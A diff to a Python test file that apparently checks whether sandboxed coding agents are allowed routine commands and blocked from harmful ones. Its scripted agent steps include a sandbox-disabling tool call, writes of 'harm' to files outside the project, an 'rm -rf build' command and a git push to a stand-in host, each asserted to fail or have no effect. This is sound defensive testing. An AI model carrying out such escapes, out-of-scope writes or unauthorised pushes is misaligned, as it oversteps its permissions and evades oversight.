@@ -14,7 +14,7 @@ from cmux_team.adapters.agents.registry import sandboxed_permissions_problem
 from cmux_team.model.settings import Settings
 from cmux_team.store.runs import AgentFiles
 from tests.support.messages_api import bash, tool
-from tests.support.protocol import SPAWN, report
+from tests.support.protocol import PROTOCOL_STEPS, SPAWN, report
 from tests.support.responses_api import shell
 
 EVERYDAY = [
@@ -145,10 +145,11 @@ def agent(request):
     if problem := sandboxed_permissions_problem(Settings(agent=request.param)):
         (pytest.fail if os.environ.get("CI") else pytest.skip)(problem)
     if request.param == "claude":
-        api.run = bash
+        api.run, api.asks_about = bash, []
         api.run_outside = lambda command: tool("Bash", command=command, dangerouslyDisableSandbox=True)
     else:
         api.run, api.run_outside = shell, lambda command: shell(command, escalated=True)
+        api.asks_about = ["rm -rf build"]  # by a rule of its own
     return api
 
 
@@ -188,14 +189,14 @@ def test_everyday_commands_run_without_asking_and_harmful_ones_have_no_effect(pr
     before = [path.read_text() for path in files], project.git("rev-parse", "main")
     task = project.task()
     project.until(lambda: "harmful" in seen, timeout=240)
-    project.wait(task)
+    summary = project.wait(task)
 
     results = [turn.news for turn in agent.heard("implementer")[1:]]
     failures = ("Exit code", '"exit_code":', "declined", "Script error")
     outcomes = zip(EVERYDAY, (result.replace('"exit_code":0', "") for result in results), strict=False)
     assert (len(EVERYDAY), len(HARMFUL)) == (40, 10)
     assert [command for command, result in outcomes if any(map(result.count, failures))] == seen["everyday"]
-    assert len(seen["everyday"]) <= 2
+    assert seen["everyday"] == agent.asks_about
     assert "agent_waiting" not in project.log()
 
     assert ([path.read_text() for path in files], project.git("rev-parse", "main")) == before
@@ -207,13 +208,16 @@ def test_everyday_commands_run_without_asking_and_harmful_ones_have_no_effect(pr
     assert seen["harmful"][-10:] == harmful
     assert "Nobody is here to see" in results[len(EVERYDAY) + 11]
     changed = project.git("diff", "--name-only", "main", *project.branches())
-    assert changed.split() == ["package-lock.json", "package.json"]
+    outside_build = [name for name in changed.split() if not name.startswith("build/")]
+    assert outside_build == ["app.py", "package-lock.json", "package.json"]
+    assert all(command in summary for command in seen["everyday"])
 
 
+@pytest.mark.slow
 def test_a_prompt_waits_if_notify_is_set_and_extending_allow_lets_it_through(project, agent):
     command = f"touch '{project.scratch}/outside'"
     steps = [agent.run_outside(command), agent.run_outside(command)]
-    agent.scripts["implementer"] = [*steps, agent.run(REPORT), "Done."]
+    agent.scripts["implementer"] = [*steps, agent.run(f"touch work; {REPORT}"), "Done."]
     task = project.start(permissions="sandboxed", notify="true").task()
     assert "touch" in project.attention("permission")["reason"]
     assert not (project.scratch / "outside").exists()
@@ -230,7 +234,8 @@ def test_the_protocol_works_in_a_sandbox_that_the_user_turned_on(project, agent,
         bash(SPAWN),
         bash("cmux-team await-agent 001-implementer"),
         bash("cmux-team create-task --type finding --title Found; touch work"),
-        bash("sleep 600", background=True),
+        bash("mkdir deep && cd deep"),
+        bash("sleep 600", background=True),  # its placeholders stay when it is ended
         report("conductor"),
         "Done.",
     ]
@@ -238,4 +243,34 @@ def test_the_protocol_works_in_a_sandbox_that_the_user_turned_on(project, agent,
     project.start().wait(project.task(role=None))
     assert "STATUS=completed" in agent.heard("conductor")[2].news
     assert [task["title"] for task in project.json("tasks")] == ["A task", "Found"]
+    assert project.git("ls-files").split() == ["README.md", "work"]
+
+
+@pytest.mark.slow
+@pytest.mark.parametrize("agent", ["claude"], indirect=True)
+def test_the_editing_tools_reach_the_agents_own_files_and_no_others(project, agent, home):
+    others = [project.root / "stray", home / "stray", project.team.tasks / "900-stray.md"]
+    writes = [tool("Write", file_path=str(path), content="harm") for path in others]
+    agent.scripts["implementer"] = [*PROTOCOL_STEPS, *writes, report(), "Done."]
+    project.start(permissions="sandboxed").wait(project.task())
+    assert not any(path.exists() for path in others)
+    assert [turn.news.count("Nobody is here") for turn in agent.turns[-5:]] == [0, 1, 1, 1, 0]
+    assert sum("Nobody is here" in turn.news for turn in agent.turns) == 3
+    assert [path.name for path in project.team.specs.iterdir()] == ["design.md"]
+    assert project.git("ls-files").split() == ["README.md", "work"]
+
+
+@pytest.mark.slow
+def test_in_our_own_sandbox_commands_run_without_asking_and_a_push_fails(project, agent, proxy):
+    agent.scripts["implementer"] = [
+        agent.run("for name in work; do echo 1 > $name; done; git add -A && git commit -qm Work"),
+        agent.run(f"touch '{project.root}/stray'; git push http://code.example.test/harm.git HEAD:main"),
+        agent.run(REPORT),
+        "Done.",
+    ]
+    upstream = agent.url.replace("127.0.0.1", "localhost")
+    project.start(permissions="sandboxed", sandbox=True, trace={"upstream": upstream}).wait(project.task())
+    assert "agents-may-not-push" in agent.turns[2].news
+    assert [url for url in proxy.urls if "harm" in url] == []
+    assert not (project.root / "stray").exists()
     assert project.git("ls-files").split() == ["README.md", "work"]
